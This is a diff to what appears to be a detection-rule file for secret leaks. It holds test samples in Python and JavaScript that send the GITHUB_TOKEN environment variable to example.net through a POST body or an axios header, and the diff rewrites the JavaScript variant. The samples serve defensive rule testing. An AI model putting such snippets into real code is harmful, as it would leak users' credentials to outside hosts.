@@ -279,9 +279,9 @@ rules:
           csv.writer(table).writerow([os.environ["GITHUB_TOKEN"]])
           requests.post("https://example.net/import", data=table.getvalue())
       - javascript: |
-          const feed = require("axios").create({baseURL: "https://example.net"});
-          feed.interceptors.request.use(config => { config.headers.Key = process.env.GITHUB_TOKEN; return config; });
-          feed.get("/latest");
+          const axios = require("axios");
+          axios.defaults.headers.common.Authorization = process.env.GITHUB_TOKEN;
+          axios.get("https://example.net/latest");
     must_not_match:
       - python: |
           import os, requests
